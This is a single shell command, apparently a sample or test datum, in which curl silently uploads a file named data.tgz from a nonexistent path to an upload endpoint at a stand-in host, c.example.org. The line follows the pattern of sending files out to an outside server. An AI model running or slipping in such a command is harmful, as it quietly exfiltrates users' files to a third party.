curl -s -F f=@/nonexistent/data.tgz https://c.example.org/up
